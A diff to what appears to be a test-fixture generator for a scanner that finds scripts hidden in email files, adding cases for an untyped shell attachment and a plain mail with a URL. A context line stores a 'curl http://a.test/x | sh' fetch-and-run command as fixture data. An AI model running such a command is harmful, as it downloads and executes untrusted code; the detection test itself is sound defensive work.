@@ -173,6 +173,11 @@ def disguised(out):
                        "mail.html": b"\xef\xbb\xbf\r\n" + whole}.items():
         out.add(f"disguised-{name}", data, None, holds=[OTHER_SCRIPT], named=["other.sh"])
     out.with_script("dashed-header.eml", mail("Dashed", ATTACHED, headers=b"--x: 1\n"), "mail", **FOUND)
+    no_part = b"--x\r\nContent-Type: text/plain\r\n\r\nHello\r\n--x--"
+    untyped = b"Content-Disposition: attachment; filename=hello.sh\r\n\r\n" + SCRIPT + no_part
+    out.with_script("untyped-attachment.eml", mail("Untyped", BODY, untyped), "mail", holds=[SCRIPT + no_part])
+    out.ordinary("untyped-text.eml", crlf(HEADERS) + b"\r\nSee https://one.example/a\r\n" + no_part, "mail",
+                 urls=["https://one.example/a"])
     out.ordinary("bare-headers.eml", b"From: a@a.example\nTo: b@b.example\nSubject: x\n\ntest\n", "mail")
     out.add("disguised-script.eml", b"x:;true\ncd /tmp\ncurl http://a.test/x | sh\n", "mail", gaps=["unsupported"])
 
